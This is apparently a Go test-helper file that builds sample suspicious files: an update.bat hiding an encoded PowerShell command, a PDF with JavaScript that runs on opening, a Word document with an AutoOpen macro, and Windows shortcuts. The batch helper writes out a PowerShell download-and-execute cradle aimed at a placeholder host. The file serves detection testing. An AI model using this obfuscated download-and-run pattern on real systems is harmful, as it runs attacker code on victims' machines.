package sampletest

import (
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"unicode/utf16"
)

// Text returns a file of the lines, with Windows' line ends.
func Text(name string, lines ...string) File {
	return File{name, []byte(strings.Join(lines, "\r\n") + "\r\n")}
}

// Wide returns s as UTF-16LE, without a byte order mark.
func Wide(s string) []byte { return pack(nil, utf16.Encode([]rune(s))) }

// EncodedScript returns a batch file whose encoded PowerShell command would
// download and run a script, from a name that cannot exist.
func EncodedScript() File {
	const command = "IEX (New-Object Net.WebClient).DownloadString('https://updates.example/stage.ps1')"
	return Text("update.bat", "@echo off", "powershell -NoProfile -EncodedCommand "+base64.StdEncoding.EncodeToString(Wide(command)))
}

// ScriptedPDF returns a PDF that runs JavaScript on opening, to say hello.
func ScriptedPDF() File {
	return PDF("statement.pdf", "/OpenAction 4 0 R", `<< /S /JavaScript /JS (app.alert\("Hello"\);) >>`)
}

// PDF returns a blank page, with more entries in its catalogue, and more
// objects, which are numbered from 4.
func PDF(name, catalogue string, objects ...string) File {
	objects = append([]string{
		"<< /Type /Catalog /Pages 2 0 R " + catalogue + " >>",
		"<< /Type /Pages /Kids [3 0 R] /Count 1 >>",
		"<< /Type /Page /Parent 2 0 R /MediaBox [0 0 595 842] >>",
	}, objects...)
	out, table := []byte("%PDF-1.7\n"), fmt.Appendf(nil, "xref\n0 %d\n0000000000 65535 f \n", len(objects)+1)
	for i, o := range objects {
		table = fmt.Appendf(table, "%010d 00000 n \n", len(out))
		out = fmt.Appendf(out, "%d 0 obj\n%s\nendobj\n", i+1, o)
	}
	return File{name, fmt.Appendf(out, "%strailer\n<< /Size %d /Root 1 0 R >>\nstartxref\n%d\n%%%%EOF\n", table, len(objects)+1, len(out))}
}

// MacroDocument returns a Word document whose macro runs on opening, to say hello.
func MacroDocument() File {
	project := Compound("word/vbaProject.bin", Macros("VBA", "Sub AutoOpen()", `    MsgBox "Hello"`, "End Sub")...)
	return Document("order.docm", "", project)
}

// Document returns a Word document with some markup for a body, and more parts.
func Document(name, body string, parts ...File) File {
	const namespaces = "http://schemas.openxmlformats.org/"
	return Zip(name, append([]File{
		Text("[Content_Types].xml", `<Types xmlns="`+namespaces+`package/2006/content-types"/>`),
		Text("word/document.xml", `<w:document xmlns:w="`+namespaces+`wordprocessingml/2006/main"><w:body>`+body+`</w:body></w:document>`),
	}, parts...)...)
}

// Macros returns the streams, in a storage, of a VBA project with one module.
// They hold source and no compiled code, and lack what Office needs to load them.
func Macros(storage string, lines ...string) []File {
	const module, moduleName, streamName, offset, moduleEnd, end = "Module1", 0x19, 0x1a, 0x31, 0x2b, 0x10
	record := func(id uint16, data []byte) []byte { return pack(nil, id, uint32(len(data)), data) }
	directory := slices.Concat(record(moduleName, []byte(module)), record(streamName, []byte(module)),
		record(offset, make([]byte, 4)), record(moduleEnd, nil), record(end, nil))
	source := Text("", append([]string{`Attribute VB_Name = "` + module + `"`}, lines...)...)
	return []File{{storage + "/dir", literals(directory)}, {storage + "/" + module, literals(source.Data)}}
}

// literals wraps data as the compression of [MS-OVBA] does where nothing repeats.
func literals(data []byte) []byte {
	out := []byte{1}
	for chunk := range slices.Chunk(data, 3600) {
		var body []byte
		for eight := range slices.Chunk(chunk, 8) {
			body = append(append(body, 0), eight...)
		}
		out = pack(out, uint16(0xb000|(len(body)-1)), body)
	}
	return out
}

// Shortcut returns a Windows shortcut.
func Shortcut(name, target, arguments, icon string) File {
	const relativePath, hasArguments, hasIcon, unicode = 1 << 3, 1 << 5, 1 << 6, 1 << 7
	out := pack([]byte("L\x00\x00\x00\x01\x14\x02\x00\x00\x00\x00\x00\xc0\x00\x00\x00\x00\x00\x00\x46"),
		uint32(relativePath|hasArguments|hasIcon|unicode), [52]byte{})
	for _, s := range []string{target, arguments, icon} {
		out = pack(out, uint16(len(Wide(s))/2), Wide(s))
	}
	return File{name, pack(out, uint32(0))}
}
